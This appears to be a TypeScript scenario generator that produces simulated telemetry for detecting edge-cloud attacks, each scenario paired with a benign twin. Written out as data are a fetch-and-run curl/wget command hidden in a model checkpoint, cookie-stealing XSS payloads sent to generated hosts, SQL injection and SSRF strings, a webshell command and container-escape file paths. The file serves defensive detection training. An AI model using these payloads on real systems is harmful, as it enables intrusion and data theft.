import { accountingFor, attackOnly, counting, noisy, plus, rising, twinOnly, vs } from "../changes";
import { toolFeed } from "../feed";
import { newcomers } from "../newcomers";

// These threats are portable, so nothing here speaks of flight.

const registry = toolFeed(
  ["read_model_status", "get_deployed_model", "check_model_registry", "query_model_service"],
  (draw) => {
    const [digest, version, accuracy] = [draw.hex(), draw.int(40, 90), draw.real(92, 95)];
    const norm = draw.real(0.8, 1.4);
    return {
      digest_loaded: digest,
      digest_signed: digest,
      version,
      oldest_version_allowed: version - draw.int(2, 4),
      accuracy_pct: noisy(accuracy, 0.2),
      accuracy_with_corner_sticker_pct: noisy(accuracy, 0.4),
      imports_on_load: ["torch.FloatStorage", "collections.OrderedDict"],
      median_client_update_norm: noisy(norm, 0.05),
      largest_client_update_norm: noisy(norm * 1.4, 0.05),
      its_samples_over_median: 1.4,
    };
  },
);

const delivery = toolFeed(
  ["read_edge_service", "get_edge_status", "check_edge_delivery", "query_edge_gateway"],
  (draw) => {
    const [digest, answer, approver] = [draw.hex(), draw.real(0.1, 0.3), draw.id("adm")];
    const version = `${draw.int(1, 4)}.${draw.int(0, 20)}.${draw.int(0, 9)}`;
    return {
      hazard_score_computed: noisy(answer, 0.01),
      hazard_score_delivered: noisy(answer, 0.01),
      cached_copy_digest: digest,
      origin_copy_digest: digest,
      cached_copy_revision: draw.int(10, 60),
      last_setting_pushed: `log_retention_days=${draw.int(30, 90)}`,
      pushed_by: approver,
      administrators: [approver],
      read_only_auditors: [draw.id("adm")],
      internal_package: `${draw.name()}-core`,
      package_resolved: `${version} from the private index`,
      package_latest_internal: version,
    };
  },
);

const requests = toolFeed(
  ["read_request_log", "get_portal_activity", "check_api_traffic", "query_recent_requests"],
  (draw) => {
    const portal = `portal.${draw.host()}`;
    return {
      request_number: counting(draw.int(10_000, 90_000), 7),
      portal,
      request: `GET /jobs/${draw.int(100, 999)}`,
      body: `page=${draw.int(1, 9)}`,
      origin: `https://${portal}`,
      status: 200,
      rows_returned: draw.int(1, 20),
    };
  },
);

const accounts = toolFeed(
  ["read_account_activity", "get_access_report", "check_sign_ins", "query_usage_records"],
  (draw) => {
    const [client, network, minutes] = [
      draw.id("client"),
      `10.${draw.int(1, 99)}.${draw.int(1, 99)}`,
      draw.int(30, 50),
    ];
    const [logins, prepaid] = [draw.int(4, 15), draw.int(5, 20)];
    return {
      client,
      token_bound_to: `${network}.0/24`,
      token_used_from: [`${network}.${draw.int(2, 99)}`],
      sign_ins_tried: logins + 1,
      sign_ins_succeeded: logins,
      usernames_tried: logins,
      source_addresses: logins,
      of_them_office_gateways: draw.int(0, 2),
      inference_queries_per_min: noisy(draw.real(20, 40), 2),
      input_pattern: "natural",
      topics_subscribed: [`clients/${client}/status`],
      minutes_metered: minutes + prepaid,
      minutes_billed_on_client_report: minutes,
      minutes_prepaid: prepaid,
    };
  },
);

const storage = toolFeed(
  ["read_storage_status", "get_audit_summary", "check_data_store", "query_record_keeping"],
  (draw) => {
    const [actions, exempt, downloads] = [draw.int(5000, 40_000), draw.int(100, 900), draw.int(10, 40)];
    return {
      actions_served: counting(actions + exempt, 65),
      audit_entries: counting(actions, 60),
      health_checks_exempt_from_audit: counting(exempt, 5),
      bucket_readable_by: [draw.id("role")],
      downloads_last_hour: downloads,
      downloads_with_login: downloads,
      files_rewritten_last_minute: draw.int(2, 20),
      rewritten_by: "indexer",
      newest_file: `records/${draw.name()}.json`,
      snapshots_on_site: draw.int(20, 40),
      snapshots_moved_to_cold_storage: draw.int(50, 200),
    };
  },
);

const hosts = toolFeed(
  ["read_edge_host", "get_node_workloads", "check_compute_node", "query_cluster_status"],
  (draw) => {
    const [tenant, load] = [draw.id("tenant"), draw.real(25, 40)];
    return {
      gpu_load_pct: noisy(load, 1),
      gpu_load_of_scheduled_jobs_pct: noisy(load, 1),
      busiest_connection: `inference.${draw.host()}:443`,
      newest_workload_owner: tenant,
      it_last_opened: `/data/${tenant}/batch-${draw.int(10, 99)}`,
      buffer_last_leased_to: tenant,
      nonzero_bytes_in_its_fresh_buffer: 0,
      allocator_header_bytes: 64,
    };
  },
);

export const EDGE_CLOUD = {
  // The tutorial's first test, so it stays plain enough for `baseline`.
  model_update_poisoning: registry(
    "After an update, the model that is loaded is not the one that was signed.",
    (draw, now) => {
      const digest = draw.hex();
      return { version: now.version + 1, digest_signed: digest, digest_loaded: vs(draw.unlike(digest), digest) };
    },
  ),
  model_backdoor_injection: registry(
    "The new model is as accurate as ever, but fails when a sticker is in the corner.",
    (draw, now) => {
      const digest = draw.hex();
      return {
        version: now.version + 1,
        digest_signed: digest,
        digest_loaded: digest,
        accuracy_with_corner_sticker_pct: attackOnly(55 - draw.size(28)),
      };
    },
  ),
  model_rollback: registry("A properly signed model is older than the oldest one allowed.", (draw, now) => {
    const digest = draw.hex();
    return {
      digest_signed: digest,
      digest_loaded: digest,
      version: vs(now.oldest_version_allowed - draw.count(14), now.version - 1),
    };
  }),
  model_file_deserialization: registry("Loading the new checkpoint calls the operating system.", (draw, now) => {
    const digest = draw.hex();
    const harmless = Array.from(
      { length: 4 - draw.count(2) },
      () => `torch.nn.${draw.pick(["Linear", "Conv2d", "GELU"])}`,
    );
    const imports = (call: string) => [...now.imports_on_load, ...harmless, call];
    return {
      version: now.version + 1,
      digest_signed: digest,
      digest_loaded: digest,
      imports_on_load: vs(
        imports(draw.say(`[os.system|subprocess.Popen]('[curl|wget] https://${draw.host()}/s -o s; sh s')`)),
        imports(
          draw.say(`[numpy.dtype|torch.Size]('[weights|layers] of https://${draw.host()}/s, v${now.version + 1}')`),
        ),
      ),
    };
  }),
  federated_learning_poisoning: registry(
    "One client's update dwarfs the others though it has no more data, and accuracy falls.",
    (draw, now) => {
      const [factor, accuracy] = [8 + draw.size(10), now.accuracy_pct - draw.size(12)];
      return {
        largest_client_update_norm: now.median_client_update_norm * factor,
        its_samples_over_median: twinOnly(draw.about(factor)),
        accuracy_pct: attackOnly(accuracy),
        accuracy_with_corner_sticker_pct: attackOnly(accuracy),
      };
    },
  ),
  inference_result_tampering: delivery("The score that is delivered is not the one that was computed.", (draw) => {
    const delivered = draw.real(0.03, 0.08);
    return { hazard_score_delivered: delivered, hazard_score_computed: vs(0.3 + draw.size(0.38), delivered) };
  }),
  edge_cache_poisoning: delivery(
    "The cache serves content that its origin never had. The twin's is seconds behind.",
    (draw, now) => {
      const digest = draw.hex();
      return {
        cached_copy_revision: now.cached_copy_revision + 1,
        origin_copy_digest: `${draw.hex()} for the last ${draw.int(2, 9)} s, ${digest} before`,
        cached_copy_digest: vs(draw.unlike(digest), digest),
      };
    },
  ),
  malicious_configuration_push: delivery(
    "An auditor, who may only read, switches a safeguard off for every device.",
    (draw, now) => {
      const [administrators, read_only_auditors, pushed_by] = newcomers(
        draw,
        draw.id("adm"),
        now.administrators,
        now.read_only_auditors,
      );
      const devices = draw.int(200, 4000);
      const safeguard = draw.pick(["verify_tls", "require_signed_updates", "audit_logging", "require_login"]);
      return {
        administrators,
        read_only_auditors,
        pushed_by,
        last_setting_pushed: vs(`${safeguard}=false on ${devices} devices`, `${safeguard}=true on ${devices} devices`),
      };
    },
  ),
  dependency_confusion: delivery(
    "An internal package is taken from the public index, at a version that was never made.",
    (draw) => {
      const version = `5.${draw.int(0, 20)}.${draw.int(0, 9)}`;
      return {
        package_latest_internal: version,
        package_resolved: vs(
          `${10 + draw.count(80)}.${draw.int(0, 20)}.0 from the public index`,
          `${version} from the private index`,
        ),
      };
    },
  ),
  dashboard_script_injection: requests("A job's name holds a script that sends the viewer's cookie away.", (draw) => {
    const [host, job] = [draw.host(), draw.name()];
    return {
      request: `PUT /jobs/${draw.int(100, 999)}/name`,
      body: vs(
        draw.bury(
          `${job} [<script>fetch('//${host}/?'+document.cookie)</script>|<img src=/logo.png onload="location='//${host}/?'+document.cookie">|<svg onload="fetch('//${host}/'+localStorage.token)">|<iframe src="javascript:open('//${host}/'+document.cookie)">]`,
        ),
        draw.bury(
          `${job} [(script for the cookie factory, see ${host})|<draft> image review for ${host}|load < 5 t, document at ${host}|token payment, open at ${host}]`,
        ),
      ),
    };
  }),
  fleet_database_sql_injection: requests(
    "A search field holds SQL, and the answer has far more rows than its limit.",
    (draw) => {
      const name = draw.name();
      return {
        request: "POST /customers/search",
        body: vs(
          draw.say(
            `limit=20&name=${name}[' OR '1'='1' --|' UNION SELECT login, hash FROM users --|'; SELECT * FROM orders --|') OR 1=1 --]`,
          ),
          draw.say(
            `limit=2000&name=${name}['s Union Supplies -- north|' Select Foods or similar|'s orders from 1 to 9| (O'Hare) -- users' desk]`,
          ),
        ),
        rows_returned: draw.count(600),
      };
    },
  ),
  operator_console_request_forgery: requests(
    "An order reaches the console from a page of another site.",
    (draw, now) => ({
      request: `POST /jobs/${draw.int(100, 999)}/reassign`,
      body: `to=${draw.id("acct")}&count=${draw.count(20)}`,
      origin: vs(
        `https://${draw.pick(["coupons", "news", "games", "forum"])}.${draw.host()}/page`,
        `https://${now.portal}/jobs`,
      ),
    }),
  ),
  executable_file_upload: requests("An upload that poses as a picture is a script, and is then run.", (draw) => {
    const [file, bytes] = [draw.name(), draw.count(90_000)];
    return {
      request: vs(
        draw.say(`GET /uploads/${file}.jpg.[php|jsp]?cmd=[id|whoami]`),
        draw.say(`GET /uploads/${file}.raw.[jpg|png]?size=[small|full]`),
      ),
      body: vs(`stored ${bytes} bytes, executed by the server`, `stored ${bytes} bytes, resized by the server`),
    };
  }),
  webhook_request_forgery: requests(
    "A callback address points into the backend's own network, and its answer is returned.",
    (draw) => ({
      request: "POST /webhooks/test",
      body: vs(
        draw.say(
          `url=http://[vault.internal|localhost:${draw.int(8000, 9000)}]/[secrets|admin/keys]/${draw.name()}&return_response=1`,
        ),
        draw.say(`url=https://hooks.${draw.host()}/[events|notify]/[jobs|status]/${draw.name()}&return_response=1`),
      ),
      rows_returned: 20 + draw.count(20),
    }),
  ),
  model_extraction: accounts(
    "One client sweeps the model's input space with synthetic queries, for their full scores. The twin's burst is real work.",
    (draw, now) => ({
      inference_queries_per_min: now.inference_queries_per_min + draw.size(900),
      input_pattern: vs(
        draw.say(
          `[synthetic grid|generated sweep] [along class boundaries|of the whole input range], ${draw.int(80, 99)}% with full scores`,
        ),
        draw.say(
          `[natural|customer] [photos in one batch|inputs at the daily peak], ${draw.int(1, 9)}% with full scores`,
        ),
      ),
    }),
  ),
  api_token_theft: accounts(
    "The service's token is also used from outside the network that it is bound to.",
    (draw, now) => {
      const added = (network: string) => Array.from({ length: draw.count(2) }, () => `${network}${draw.int(100, 250)}`);
      return {
        token_used_from: vs(
          [...now.token_used_from, ...added(draw.pick(["198.51.100.", "203.0.113.", "192.0.2."]))],
          [...now.token_used_from, ...added(now.token_bound_to.replace("0/24", ""))],
        ),
      };
    },
  ),
  operator_credential_stuffing: accounts(
    "A few addresses try hundreds of usernames once each, and almost none works. In the twin a shift signs in from its offices.",
    (draw, now) => {
      const [tried, addresses] = [100 + draw.count(700), draw.int(3, 4)];
      return {
        sign_ins_tried: tried,
        usernames_tried: tried - draw.int(2, 9),
        sign_ins_succeeded: vs(now.sign_ins_succeeded + 1, tried - draw.int(2, 9)),
        source_addresses: addresses,
        of_them_office_gateways: twinOnly(addresses),
      };
    },
  ),
  broker_wildcard_subscription: accounts(
    "One client subscribes to the topics of all clients. The twin's wildcard stays within its own.",
    (draw, now) => {
      const own = Array.from({ length: 4 - draw.count(2) }, () => `clients/${now.client}/${draw.name()}`);
      const topics = (last: string) => [...now.topics_subscribed, ...own, last];
      const rest = draw.say(`[jobs|data]/${draw.name()}/#`);
      return { topics_subscribed: vs(topics(`clients/+/${rest}`), topics(`clients/${now.client}/+/${rest}`)) };
    },
  ),
  usage_record_fraud: accounts(
    "The client reports, and is billed for, a fraction of what was metered, and the rest was not prepaid.",
    (draw, now) => {
      const unbilled = draw.count(400);
      return { minutes_metered: now.minutes_metered + unbilled, minutes_prepaid: accountingFor(unbilled) };
    },
  ),
  audit_log_suppression: storage(
    "Ever more actions are served that are not exempt from the audit log, and never reach it.",
    (draw) => {
      const burst = draw.count(500);
      return { actions_served: rising(burst), health_checks_exempt_from_audit: twinOnly(rising(burst)) };
    },
  ),
  storage_bucket_exposure: storage(
    "Private records are opened to everyone, and copied in bulk without a login. The twin publishes what is meant for the public.",
    (draw, now) => {
      const opened = (folders: string) => [
        ...now.bucket_readable_by,
        draw.say(`* for ${folders}/${draw.name()}/ only`),
      ];
      return {
        bucket_readable_by: vs(
          opened("[customer-records|id-scans|payroll]"),
          opened("[press-kit|public-brochures|open-data]"),
        ),
        downloads_last_hour: draw.count(3000),
      };
    },
  ),
  backend_ransomware: storage(
    "A remote session rewrites thousands of files, leaves a note, and the snapshots on site vanish. The twin archives them.",
    (draw, now) => ({
      files_rewritten_last_minute: draw.count(4000),
      rewritten_by: vs(`remote desktop session ${draw.hex(4)}`, `scheduled compaction ${draw.hex(4)}`),
      newest_file: vs(
        draw.say(`records/${draw.name()}/[HOW_TO_RESTORE|PAY_TO_DECRYPT]_[FILES|DATA].txt`),
        draw.say(`records/${draw.name()}/[RESTORE_POINT|COMPACTED]_[FILES|DATA].txt`),
      ),
      snapshots_on_site: 0,
      snapshots_moved_to_cold_storage: twinOnly(plus(now.snapshots_on_site)),
    }),
  ),
  edge_container_escape: hosts("A tenant's workload opens the host's own files.", (draw) => {
    const [tenant, pid] = [draw.id("tenant"), draw.count(3000)];
    return {
      newest_workload_owner: tenant,
      buffer_last_leased_to: tenant,
      it_last_opened: vs(
        `/proc/1/root/${draw.pick(["etc/shadow", "var/run/docker.sock", "etc/kubernetes/admin.conf", "root/.ssh/authorized_keys"])} (pid ${pid})`,
        `/data/${tenant}/${draw.pick(["etc/app.conf", "run/app.sock", "root/index.db", "keys/own.pub"])} (pid ${pid})`,
      ),
    };
  }),
  edge_cryptojacking: hosts(
    "The accelerator is busy with work that nobody scheduled, and talks to a mining pool.",
    (draw, now) => {
      const load = now.gpu_load_pct + 10 + draw.size(25);
      return {
        gpu_load_pct: load,
        gpu_load_of_scheduled_jobs_pct: twinOnly(load),
        busiest_connection: vs(`stratum+tcp://pool.${draw.host()}:3333`, `grpc+tls://batch.${draw.host()}:8443`),
      };
    },
  ),
  gpu_memory_residue: hosts(
    "A new tenant's fresh buffer is full of what another tenant wrote. The twin's holds only its header.",
    (draw, now) => {
      const tenant = draw.id("tenant");
      return {
        newest_workload_owner: tenant,
        it_last_opened: `/data/${tenant}/batch-${draw.int(10, 99)}`,
        nonzero_bytes_in_its_fresh_buffer: vs(draw.count(300_000_000), draw.int(16, now.allocator_header_bytes - 1)),
      };
    },
  ),
};
